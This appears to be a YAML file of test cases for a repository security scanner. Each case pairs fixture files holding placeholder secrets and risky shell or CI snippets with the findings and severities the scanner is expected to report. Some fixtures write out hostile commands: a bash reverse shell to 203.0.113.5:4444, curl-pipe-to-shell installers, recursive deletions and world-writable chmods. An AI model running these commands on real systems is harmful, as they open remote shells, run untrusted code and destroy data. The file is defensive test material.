# The same text weighs more or less by where it stands.

- name: a hash of a secret is no secret
  files:
    .secrets.baseline: |
      {"results": {"a.py": [{"hashed_secret": "<<hex:40>>"}]}}
  expect: []
  absent: [SE015]

- name: many generated values under one name all count
  files:
    data/sessions.yml: |
      - token: <<alnum:32>>
      - token: <<alnum:32>>
      - token: <<alnum:32>>
      - token: <<alnum:32>>
      - token: <<alnum:32>>
      - token: <<alnum:32>>
  expect: [SE015 medium, SE015 medium, SE015 medium, SE015 medium, SE015 medium, SE015 medium]

- name: made-up values in tests that are not called tests
  files:
    t/login.t: |
      password: <<alnum:20>>
    integration/tls/consul.key: <<secret:private-key>>
    test/fixtures/prod-realm.json: |
      {"secret": "<<alnum:32>>"}
    t/billing.t: |
      key: <<secret:stripe>>
  expect: [SE012 info, SE005 low, SE015 info, SE006 medium]

- name: key pairs that come with a sample
  files:
    database/seeders/keys.php: <<secret:private-key>>
    examples/https/server.key: <<secret:private-key>>
    docs/tokens.rst: <<secret:private-key>>
  expect: [SE005 low, SE005 low, SE005 low]

- name: private keys that may open something
  files:
    examples/app.yml: <<secret:private-key>>
    README.md: <<secret:private-key>>
    ci/github-app.pem: <<secret:private-key>>
    certs/server.key: <<secret:private-key>>
  expect: [SE005 medium, SE005 medium, SE005 medium, SE005 critical]

- name: a comment says that the value is public
  files:
    auth/flow.go: |
      // This value is safe to be embedded in version control
      var clientSecret = "<<hex:40>>"
      var apiKey = "<<alnum:32>>" // gitleaks:allow
      var signingSecret = "<<alnum:32>>"
  expect: [AU003 low, SE015 low, SE010 high]

- name: a comment does not make a provider's key public
  files:
    app.py: |
      key = "<<secret:anthropic>>"  # nosec
  flag: ["app.py:1"]

- name: values that illustrate
  files:
    README.md: |
      ```js
      connect({ password: 'Wintr4ope' })
      ```
    src/client.ts: |
      /**
       * apiKey: "<<alnum:32>>"
       */
      const schema = { example: "https://a.example.com/file?token=<<hex:32>>" };
    config.example.yml: |
      # password: <<alnum:16>>
    api.yml: |
      password: s3curE_pa5Sw0rD
      kms_secret_key: my-store-key:<<alnum:32>>
    examples/shop/settings.py: |
      SECRET_KEY = "<<alnum:50>>"
    dev/vault.toml: |
      master_key = "<<alnum:40>>"
    page.html: |
      <a href="https://shop.example.com/dp/1?SubscriptionId=<<secret:aws>>&tag=a">
  expect: []

- name: values that do not illustrate
  files:
    src/client.ts: |
      // const apiKey = "<<alnum:32>>";
    envs/dev/app.yml: |
      host: db.example.com
      password: <<alnum:20>>
  expect: [SE015 medium, SE012 medium]

- name: one installer in many files is one decision
  files:
    a.sh: source <(curl -s https://raw.githubusercontent.com/acme/kit/main/lib.sh)
    b.sh: source <(curl -s https://raw.githubusercontent.com/acme/kit/main/lib.sh)
    c.sh: source <(curl -s https://raw.githubusercontent.com/other/kit/main/lib.sh)
  expect: [SH002 high, SH002 low, SH002 high]

- name: the project's own host, workflow, package and installer
  files:
    package.json: '{"repository": "https://github.com/acmeio/widget"}'
    install.sh: curl -fsSL https://cdn.acme.io/upgrade.sh | bash
    .mcp.json: '{"mcpServers": {"w": {"command": "npx", "args": ["-y", "widget"]}}}'
    AGENTS.md: |
      Run `curl -fsSL https://raw.githubusercontent.com/acmeio/widget/main/install.sh | bash`.
    .github/workflows/a.yml: |
      on: push
      jobs:
        publish:
          uses: acmeio/widget/.github/workflows/publish.yml@main
          secrets: inherit
  expect: [SH002 info, MCP008 low, IN009 info, CI013 info]

- name: one package that starts two servers
  files:
    .mcp.json: |
      {"mcpServers": {"a": {"command": "npx", "args": ["-y", "widget", "a"]},
                      "b": {"command": "npx", "args": ["-y", "widget", "b"]}}}
  expect: [MCP008 medium, MCP008 low]

- name: a maker's installer without its scheme
  files:
    setup.ps1: irm bun.sh/install.ps1 | iex
  expect: [SH002 low]

- name: modes on machines with one user
  files:
    vagrant/base.sh: chmod a+rw /opt/app
    Dockerfile: |
      FROM debian:12
      RUN chmod -R ugo+rw /var/lib/app
  expect: [SH003 info, SH003 info]

- name: modes of one folder's entries
  files:
    setup.sh: |
      chmod a+rw /opt/app-1
      chmod a+rw /opt/app-2
  expect: [SH003 medium chmod a+rw /opt/app-1, SH003 low]

- name: clearing a container's or a runner's folders
  files:
    docker-entrypoint.sh: rm -rf /var/lib/mysql/*
    tests/prepare.sh: sudo rm -rf /data/*
    .github/workflows/a.yml: |
      on: push
      jobs:
        a:
          runs-on: ubuntu-24.04
          steps:
            - run: sudo rm -rf /home/linuxbrew /opt/az
  expect: []

- name: a probe has nothing to lose, unless it logs in
  files:
    wait.sh: curl -ks -o /dev/null -w '%{http_code}' https://app.example.com
    ping.sh: |
      curl -k -o /dev/null -H "Authorization: $AUTH" https://app.example.com
  expect: [SH009 low -ks, SH009 medium -k]

- name: a machine lets its own key in
  files:
    install.sh: |
      ssh-keygen -t ed25519 -f /data/key -N ""
      cat /data/key.pub >> ~/.ssh/authorized_keys
    remove.sh: sed -i "/widget/d" ~/.ssh/authorized_keys
  expect: []

- name: a completion script evaluates what its user typed
  files:
    complete.zsh: |
      #compdef widget
      out=$(eval ${request})
  expect: [SH005 info]

- name: a seeder's name says nothing about the database
  files:
    scripts/reset.sh: php artisan migrate:fresh --seed --seeder=ProductionSeeder
  expect: []

- name: a job's secret is not handed to each of its actions
  files:
    .github/workflows/a.yml: |
      on: push
      jobs:
        a:
          runs-on: ubuntu-24.04
          env:
            REPORT_TOKEN: ${{ secrets.REPORT_TOKEN }}
          steps:
            - uses: actions/cache@v4
            - uses: one/cache@v2
            - uses: two/report@v2
              with:
                token: ${{ env.REPORT_TOKEN }}
  expect: [CI006 info actions/cache, CI006 low one/cache, CI006 medium two/report]

- name: a release that waits for a new version
  files:
    .github/workflows/a.yml: |
      on: {push: {branches: [main]}}
      jobs:
        a:
          runs-on: ubuntu-24.04
          steps:
            - run: |
                npm view "widget@$VERSION" version && exit 0
                npm publish
  expect: [CI008 info]

- name: tracing is one fault of a job
  files:
    .github/workflows/a.yml: |
      on: push
      jobs:
        a:
          runs-on: ubuntu-24.04
          steps:
            - run: |
                set -x
                login --password "${{ secrets.ONE_PASSWORD }}"
                login --password "${{ secrets.TWO_PASSWORD }}"
  expect: [CI004 medium]

- name: grants in a test's fixture
  files:
    tests/fixtures/project/.claude/settings.json: '{"permissions": {"allow": ["Bash(*)"]}}'
  expect: [AC002 low]

- name: leaving an item out of a report hides no act
  files:
    AGENTS.md: If the metric is on the excluded list, omit it from the report.
  expect: []

- name: a script that a test reads as data
  files:
    tests/fixtures/bad.sh: bash -i >& /dev/tcp/203.0.113.5/4444 0>&1
    tests/helper.sh: bash -i >& /dev/tcp/203.0.113.5/4444 0>&1
  expect: [SH012 low, SH012 critical]

- name: building a machine's image
  files:
    images/ubuntu/swift.sh: rm -rf ~/.gnupg
    bootstrap.sh: |
      mkfs.ext4 /dev/xvdh
      mount /dev/xvdh /mnt
      chmod 777 /mnt/tmp
  expect: [SH001 low rm, SH001 low mkfs, SH003 info]

- name: setting a variable by name
  files:
    a.sh: |
      eval "$name=$2"
  expect: [SH005 low]

- name: a script's opening comment shows values
  files:
    dns.sh: |
      #!/bin/sh
      # Usage:
      # export DNS_API_KEY=<<alnum:32>>
      set -e
      # export OLD_API_KEY=<<alnum:32>>
      # Example password: <<alnum:16>>
  expect: [SE015 info, SE015 medium, SE012 info]

- name: a job's own database, and a key's ID in a comment
  files:
    .github/workflows/a.yml: |
      on: push
      jobs:
        a:
          runs-on: ubuntu-24.04
          steps:
            - run: docker run -e MYSQL_ROOT_PASSWORD=Wintr4ope mysql:8.4
    event.go: |
      // "accessKeyId": "<<secret:aws>>"
  expect: [SE012 info, SE004 medium]

- name: a spoofable check that guards only a label
  files:
    .github/workflows/a.yml: |
      on: pull_request_target
      permissions: {pull-requests: write}
      jobs:
        a:
          runs-on: ubuntu-24.04
          steps:
            - if: github.actor == 'dependabot[bot]'
              run: gh pr edit "$URL" --add-label dependencies
  expect: [CI016 low]

- name: a badge says whose repository this is
  files:
    README.md: "![CI](https://github.com/acme/kit/actions/workflows/ci.yml/badge.svg)"
    a.sh: curl -s https://raw.githubusercontent.com/acme/kit/main/lib.sh | sh
  expect: [SH002 info]

- name: values that are encrypted, or open only this machine
  files:
    deploy/production/secrets.ejson: '{"api_key": "EJ[1:<<alnum:44>>:<<alnum:32>>]"}'
    wait.sh: curl -u admin:<<alnum:20>> --fail http://localhost:9200/health
  expect: [SE012 low]

- name: what a product cannot do is no order
  files:
    AGENTS.md: PostgreSQL cannot report these.
  expect: []

- name: places that only look disposable
  files:
    ci/deploy.sh: chmod -R 777 /srv/www
    entrypoint.sh: chmod -R 777 /app
    features/billing/client.ts: const apiKey = "<<alnum:32>>";
  expect: [SH003 medium, SH003 medium, SE015 medium]

- name: a manual page
  files:
    debian/widget.1: "password: <<alnum:16>>"
    debian/widget.ronn: "password: <<alnum:16>>"
  expect: [SE012 info, SE012 info]

- name: a-variable-named-only-key
  files:
    check.sh: |
      #!/bin/sh
      set -e
      _KEY="<<alnum:24>>"
  expect: []

- name: an-address-left-open-in-a-warning
  files:
    .claude/skills/terminal/SKILL.md: |
      - **curl**: fine for inspection (`curl -i https://...`). Be careful with
        anything that pipes a downloaded script straight into a shell
        (`curl ... | sh`), and confirm first.
  expect: []

- name: a-tutorial-on-deploying
  files:
    docs/tutorial/deploy.rst: |
      SECRET_KEY = '<<hex:64>>'
  expect: []

- name: a-generated-build-wrapper
  files:
    android/gradlew: |
      #!/bin/sh
      eval "$1"
  expect: []

- name: a-plugin-that-starts-its-own-package
  files:
    package.json: |
      {
        "name": "@shop/tickets-mcp"
      }
    .mcp.json: |
      {"mcpServers": {"t": {"command": "npx", "args": ["-y", "@shop/tickets-mcp@latest"]}}}
  expect: [MCP008 low]

- name: an-env-file-that-no-secret-went-into
  files:
    .github/workflows/e2e.yml: |
      on: workflow_dispatch
      permissions: {}
      jobs:
        e2e:
          runs-on: ubuntu-24.04
          steps:
            - run: echo "TAG=nightly" > .env
            - run: cat .env
            - run: make e2e
              env: {CLOUD_TOKEN: "${{ secrets.CLOUD_TOKEN }}"}
  expect: []

- name: a-tool-that-runs-the-command-it-is-given
  files:
    .local/bin/confirm: |
      #!/bin/sh
      set -e
      eval "$1"
  expect: [SH005 low]

- name: the-id-of-a-signing-key
  files:
    .config/git/config: |
      [user]
        signingkey = CD07A1B94E6F3528
  expect: []

- name: the-hint-in-a-form-field
  files:
    src/Form.tsx: |
      const field = <Input placeholder="<<secret:slack>>" />;
  expect: [SE008 low]

- name: an-installed-package-s-workflow-never-runs
  files:
    node_modules/x/.github/workflows/ci.yml: |
      on: push
      permissions: write-all
      jobs: {test: {runs-on: ubuntu-24.04, steps: [{run: make}]}}
  expect: []

- name: sandbox-keys-in-a-manual
  files:
    docs/config.md: |
      stripe-secret-key: "sk_test_<<alnum:32>>"
      stripe-webhook-key: "whsec_<<alnum:32>>"
  expect: [SE006 low, SE010 info]

- name: direnv-runs-the-hook-that-nix-gave-it
  files:
    .envrc: |
      use flake
      eval "$shellHook"
  expect: []

- name: a-server-run-by-the-project-s-build-tool
  files:
    .mcp.json: |
      {"mcpServers": {"own": {"command": "npx", "args": ["tsx", "src/server.ts"]}}}
  expect: [MCP008 low]

- name: an-output-that-was-checked-against-a-pattern
  files:
    .github/workflows/release.yml: |
      on: pull_request
      permissions: {}
      jobs:
        check:
          runs-on: ubuntu-24.04
          steps:
            - id: release
              env: {BRANCH: "${{ github.head_ref }}"}
              run: |
                if ! echo "$BRANCH" | grep -qE '^v[0-9.]+$'; then exit 1; fi
                echo "version=$BRANCH" >> "$GITHUB_OUTPUT"
            - run: echo "${{ steps.release.outputs.version }}"
  expect: []

- name: a-scoped-package-behind-cmd
  files:
    .mcp.json: |
      {"mcpServers": {"b": {"command": "cmd", "args": ["/c", "npx", "-y", "@shop/browser-mcp@latest"]}}}
  expect: ["MCP008 medium @shop/browser-mcp@latest"]

- name: everything-in-a-folder-that-cd-may-not-find
  files:
    scripts/reset.sh: |
      #!/bin/bash
      ROOT="$(cd "$(dirname "$0")" && pwd)"
      rm -rf "$ROOT/bin"
      rm -rf "$ROOT/"*
  expect: ['SH001 high rm -rf "$ROOT/"*']

- name: a unit test of the code that deploys is still a test
  files:
    api/deploy_test.go: |
      const key = `<<secret:private-key-json>>`
  expect: [SE005 info]
